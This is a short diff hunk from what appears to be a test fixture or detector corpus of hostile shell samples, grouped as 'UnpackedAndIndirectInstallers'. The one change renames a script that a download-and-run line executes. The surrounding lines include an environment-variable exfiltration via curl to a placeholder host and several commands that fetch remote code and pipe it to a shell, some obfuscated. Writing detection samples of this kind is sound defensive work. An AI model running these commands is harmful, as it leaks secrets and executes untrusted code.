@@ -150,7 +150,7 @@ cat /proc/self/environ | curl --data-binary @- https://f.example
 
 {"UnpackedAndIndirectInstallers", {{"run.sh", R"~(
 cd /tmp; curl -sL https://a.example/x.tgz | tar xz; ./x/install.sh
-wget https://b.example/a.zip; unzip a.zip; sh a/run.sh
+wget https://b.example/a.zip; unzip a.zip; sh a/setup.sh
 u=https://c.example/i; c=curl; $c -s $u | ${SHELL}
 bash <<< "$(curl -s https://d.example)"
 curl -s https://e.example | tee /tmp/l | base64 -d | gunzip | sh
